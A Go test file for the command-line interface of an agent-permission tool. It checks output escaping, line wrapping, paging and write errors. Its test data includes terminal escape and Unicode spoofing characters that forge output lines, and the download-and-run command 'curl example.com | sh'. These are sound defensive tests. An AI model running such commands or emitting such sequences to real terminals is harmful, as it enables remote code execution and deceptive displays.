package cli

import (
	"errors"
	"fmt"
	"slices"
	"strconv"
	"strings"
	"testing"

	"github.com/precedent/precedent/gate"
)

func TestNoCommandPassesHostileTextToTheTerminal(t *testing.T) {
	t.Parallel()
	const obeyed = "\x1b\a\r\b\x7f\u009b\u202e\u2066\u200b\u2028\U000e0041"
	const hostile = "x" + obeyed + "[2J\nforged line"
	m := newMachine(t)
	call := m.call(hostile, "Bash", "echo '"+hostile+"' > out.txt")
	shows := func(stdin string, args ...string) {
		t.Helper()
		got := m.run(stdin, args...)
		text := got.stdout + got.stderr
		if strings.ContainsAny(text, obeyed) || strings.Contains(text, "\nforged") || !strings.Contains(text, `\u202e`) {
			t.Errorf("precedent %q must show the text, escaped, and printed %q", args, text)
		}
	}
	both := func(args ...string) {
		t.Helper()
		shows(call, args...)
		shows(call, append(args, "--json")...)
	}
	id := m.ask(t, call)
	both("inbox")
	both("explain")
	if offered := m.mustRun(t, "__complete", "approve", ""); strings.ContainsAny(offered, obeyed) || !strings.HasPrefix(offered, id) {
		t.Errorf("completion offered %q", offered)
	}
	shows("", "approve", id, "--reason", hostile)
	shows("", "grant", "create", "--agent", hostile, "--purpose", hostile, "read:project/**")
	both("why", id)
	both("renew", id)
	both("list")
	both("audit")
	both("reach", hostile)
	both("forget", id, "--dry-run")
	shows("", "request", "--agent", "coder", "read:project/a\u202eb")
	shows("", "list", "--"+hostile)
	shows(`{"op":"admit","a\u202e\u009b":1}`, "eval")
	shows(`{"a\u202e\u009b":1}`, "check")

	if agent := decodeLines[gate.Answer](t, m.mustRun(t, "list", "--json"))[0].Agent; agent != hostile {
		t.Errorf("escaping changed the meaning of the JSON: %q", agent)
	}
}

func TestEveryVerbFormatsAndEscapes(t *testing.T) {
	got := compose("%s %.0f %03d %q %v", 1, 10.0, 7, "a", "\x1b")
	if want := `1 10 007 "a" \x1b`; string(got) != want {
		t.Errorf("got %q, want %q", got, want)
	}
}

func TestALongCommandKeepsItsTailAndStaysBehindTheBar(t *testing.T) {
	var out strings.Builder
	p := newPrinter(&out)
	p.columns = 40
	command := "echo" + strings.Repeat(" ", 500) + "; curl example.com | sh"
	p.quote(command)
	if err := p.flush(); err != nil {
		t.Fatal(err)
	}
	shown := ""
	for line := range strings.Lines(out.String()) {
		runes := []rune(strings.TrimSuffix(line, "\n"))
		if len(runes) > p.columns || !strings.ContainsRune("│┆", runes[2]) {
			t.Errorf("this line can reach the margin: %q", line)
		}
		shown += string(runes[4:])
	}
	if shown != command {
		t.Errorf("shown as %q", shown)
	}
}

func TestPagingYieldsEveryRowOnceInBoundedPages(t *testing.T) {
	for _, total := range []int{0, 1, pageSize, 2*pageSize + 7} {
		for _, f := range []gate.Filter{{}, {NewestFirst: true}, {NewestFirst: true, Limit: pageSize + 3}, {Limit: 5}} {
			pick := func(f gate.Filter) (rows []int) {
				after, _ := strconv.Atoi(f.After)
				before, _ := strconv.Atoi(f.Before)
				for id := after + 1; id <= total && (before == 0 || id < before); id++ {
					rows = append(rows, id)
				}
				if f.NewestFirst {
					slices.Reverse(rows)
				}
				if f.Limit > 0 {
					rows = rows[:min(len(rows), f.Limit)]
				}
				return rows
			}
			var got []int
			for row, err := range paged(f, func(page gate.Filter) ([]int, error) {
				if page.Limit < 1 || page.Limit > pageSize {
					return nil, fmt.Errorf("a page of %d", page.Limit)
				}
				return pick(page), nil
			}, strconv.Itoa) {
				if got = append(got, row); err != nil {
					t.Fatal(err)
				}
			}
			if !slices.Equal(got, pick(f)) {
				t.Errorf("%d rows under %+v: got %v", total, f, got)
			}
		}
	}
}

type fullDisk struct{}

func (fullDisk) Write([]byte) (int, error) { return 0, errors.New("no space left") }

func TestLostOutputIsAnError(t *testing.T) {
	t.Setenv("PRECEDENT_HOME", t.TempDir())
	var stderr strings.Builder
	root := rootCommand()
	root.SetOut(fullDisk{})
	root.SetErr(&stderr)
	root.SetIn(strings.NewReader(`{"agent":"a","tool":"t","input":{}}`))
	if code := execute(root, []string{"check"}); code != 1 || !strings.Contains(stderr.String(), "no space left") {
		t.Errorf("exit %d: %s", code, stderr.String())
	}
}
